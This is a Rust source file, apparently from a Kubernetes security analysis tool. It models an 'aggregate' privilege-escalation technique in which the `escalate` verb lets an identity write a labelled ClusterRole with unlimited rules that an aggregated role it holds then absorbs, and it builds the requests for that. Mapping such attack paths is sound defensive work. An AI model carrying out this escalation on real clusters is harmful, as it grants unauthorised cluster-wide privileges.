use super::escalate;
use crate::attack::techniques::prelude::*;
use crate::model::{Labels, Role};

pub static TECHNIQUE: Technique = Technique {
    id: "aggregate",
    title: "Feed an aggregated role",
    explanation: "An aggregated ClusterRole takes in the rules of every ClusterRole with the labels that it selects. \
        With `escalate`, an identity can write such a role with unlimited rules, and so widen an aggregated \
        role that a held identity has.",
    remedy: "Remove `escalate` on ClusterRoles.",
    disruption: Disruption::Adds,
    replay: ReplayCoverage::Replayed,
    phase: Phase::Escalation,
    is_passive: false,
    relies_on: Reliance::Permissions,
};

static LABELLED: Variant = escalate::writing(Variant::new(&TECHNIQUE, "labelled-role", |context| {
    let labels = selected_labels(context.role()?)?;
    let rules = json!([escalate::unlimited_rule(context)]);
    let request = match &context.uses.get(1)?.permission.name {
        Some(name) => context.send(0)?.named(name).body(json!({"metadata": {"labels": labels}, "rules": rules})),
        None => {
            let mut role = escalate::role(Kind::ClusterRole, escalate::new_role_name(context), rules);
            role["metadata"]["labels"] = json!(labels);
            context.create(0, role)?
        }
    };
    let summary =
        format!("Write an unlimited ClusterRole that {} aggregates", context.cluster.role_title(context.targets.role?));
    Some(RequestPlan::widening(context, summary, [request]))
}));

/// Labels that one of the role's selectors matches.
fn selected_labels(role: &Role) -> Option<Labels> {
    role.aggregates.as_ref()?.iter().find_map(|selector| {
        let demanded = selector.match_expressions.iter().filter(|requirement| !requirement.accepts(None));
        let mut labels: Labels =
            demanded.map(|r| (r.key.clone(), r.values.first().cloned().unwrap_or_default())).collect();
        labels.extend(selector.match_labels.clone());
        selector.matches(&labels).then_some(labels)
    })
}

pub fn steps(offers: &mut Offers<'_>) {
    let (cluster, roles) = (offers.cluster, Resource::of(Kind::ClusterRole));
    let escalate = roles.to(&[Verb::Escalate]);
    let keeps_its_rules =
        |name: &str| cluster.role(None, name).is_some_and(|role| cluster.roles[role].keeps_its_rules());
    let mut ways: Vec<_> = offers.can_both(None, (roles.create(), None), (escalate, None)).into_iter().collect();
    for name in offers.names(escalate, None).iter().filter(|name| keeps_its_rules(name)) {
        ways.extend(offers.can_both(None, (roles.modify(), Some(name)), (escalate, Some(name))));
    }
    for held in offers.roles().into_iter().filter(|&(role, _)| selected_labels(&cluster.roles[role]).is_some()) {
        ways.iter().for_each(|&can| escalate::widen(offers, &LABELLED, held, &[can]));
    }
}
